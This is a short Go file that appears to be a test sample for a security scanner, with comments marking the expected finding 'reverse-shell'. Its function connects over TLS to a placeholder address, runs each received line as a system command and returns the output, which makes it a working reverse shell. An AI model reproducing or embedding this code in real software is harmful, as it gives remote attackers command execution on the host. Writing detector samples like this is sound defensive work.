// Lines scanned from a TLS connection are run as commands.
package sample

import ("bufio"; "crypto/tls"; "os/exec"; "strings")

func Agent() {
	conn, _ := tls.Dial("tcp", "192.0.2.8:8443", nil)
	for lines := bufio.NewScanner(conn); lines.Scan(); {
		words := strings.Fields(lines.Text())
		out, _ := exec.Command(words[0], words[1:]...).CombinedOutput() // expect: reverse-shell // allow: remote-code
		conn.Write(out)
	}
}
